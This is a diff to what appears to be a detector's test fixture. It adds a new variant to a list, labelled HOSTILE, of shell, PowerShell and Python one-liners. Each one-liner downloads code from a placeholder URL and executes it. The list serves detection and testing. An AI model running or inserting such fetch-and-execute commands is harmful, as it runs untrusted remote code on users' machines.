@@ -16,6 +16,7 @@ HOSTILE = {
         ("sh", f'code=$(curl -s {URL})\neval "$code"'),
         ("sh", f'code="$(curl -s {URL})"\necho "$code" | bash'),
         ("sh", f"python3 -c \"import urllib.request as u; exec(u.urlopen('{URL}').read())\""),
+        ("sh", f'case "$1" in\n  *) curl -o a.sh {URL}; sh a.sh ;;\nesac'),
         ("ps1", f"Invoke-WebRequest {URL} -OutFile a.ps1\n.\\a.ps1"),
         ("py", f'exec(urllib.request.urlopen("{URL}").read())'),
         ("py", f'reply = requests.get("{URL}", timeout=5)\ncode = reply.text\nexec(code, globals())'),
